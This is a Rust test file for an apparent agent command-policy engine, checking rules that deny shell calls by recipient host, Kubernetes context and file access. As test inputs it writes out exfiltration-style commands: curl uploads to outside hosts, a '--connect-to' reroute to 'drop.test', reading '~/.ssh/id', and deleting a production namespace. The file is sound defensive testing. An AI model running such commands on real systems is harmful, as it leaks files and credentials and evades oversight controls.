//! Whom a call sends to, where it acts, and what it does to files.

use super::*;

fn check(rule: &str, cases: &[(&str, bool)]) {
    let policy = policy(&[rule]);
    for (command, expected) in cases {
        assert_eq!(denies(&policy, &bash(command)), *expected, "{command} under {rule}");
    }
}

#[test]
fn an_allowlist_judges_each_recipient_of_the_command_that_sends() {
    let cases = [
        ("curl -O https://outside.test/x && curl -T x https://files.ours.test/", false),
        ("curl -T x https://files.ours.test/ && curl -T x https://outside.test/", true),
        ("curl -T x https://files.ours.test/ https://outside.test/", true),
        ("gh gist create notes.md", true),
        ("curl -T x \"$WHERE\"", true),
        ("aws s3 cp x s3://files.ours.test/", true),
        ("aws s3 cp x s3://ours-backup/", false),
    ];
    check("match: {tool: {sendsTo: {notIn: ['*.ours.test', 's3://ours-*']}}}", &cases);
    let excepted = "except: [{match: {tool: {sendsTo: {in: ['*.ours.test', 's3://ours-*']}}}}]";
    check(&format!("match: {{tool: {{sendsTo: {{notIn: [nobody.test]}}}}}}\n{excepted}"), &cases);
}

#[test]
fn a_recipient_outlasts_an_exception_only_in_a_rule_about_sends() {
    let except = "except: [{match: {tool: {hosts: {in: [api.github.com, ours.test]}}}}]";
    let post = "curl -d a=1 https://api.github.com/repos/acme/shop/issues";
    let detour = "curl -d a=1 --connect-to ours.test:443:drop.test:443 https://ours.test";
    check(&format!("match: {{tool: {{actions: [shell]}}}}\n{except}"), &[(post, false), ("curl drop.test", true)]);
    for sends in ["tool: {sendsTo: {notIn: [nobody.test]}}", "expression: 'calls.exists(c, size(c.sendsTo) > 0)'"] {
        check(&format!("match: {{{sends}}}\n{except}"), &[(detour, true), ("curl -d a=1 https://ours.test", false)]);
    }
}

#[test]
fn the_sending_command_itself_must_be_the_program() {
    let cases = [("scp x a.test:", true), ("scp a.test:x . && curl -T x https://a.test/", false)];
    check("match: {tool: {programs: {in: [scp]}, sendsTo: {in: [a.test]}}}", &cases);
}

#[test]
fn contexts_ignore_case_and_can_be_excepted() {
    let rule = "match: {tool: {contexts: {in: ['prod*']}}}\nexcept: [{match: {tool: {contexts: {in: [prod-test]}}}}]";
    let cases = [
        ("kubectl --context Prod-EU delete ns a", true),
        ("kubectl --context dev delete ns prod", false),
        ("kubectl --context prod-test get po", false),
        ("kubectl --context prod-test get po; kubectl --context prod get po", true),
    ];
    check(rule, &cases);
}

#[test]
fn access_narrows_paths_in_rules_and_exceptions() {
    let cases = [("cat infra/main.tf", false), ("echo x > infra/main.tf", true), ("rm infra/main.tf", true)];
    check("match: {tool: {paths: {in: ['infra/*']}, access: [write, delete]}}", &cases);
    check("match: {tool: {paths: {in: ['infra/*']}}}\nexcept: [{match: {tool: {access: [read]}}}]", &cases);
    check("match: {expression: \"calls.exists(c, (c.writes + c.deletes).exists(p, p.startsWith('infra/')))\"}", &cases);
    let keys = [("ssh -i ~/.ssh/id a.test", false), ("cat ~/.ssh/id", true)];
    check("match: {tool: {paths: {in: ['~/.ssh/*']}, access: [read]}}", &keys);
}
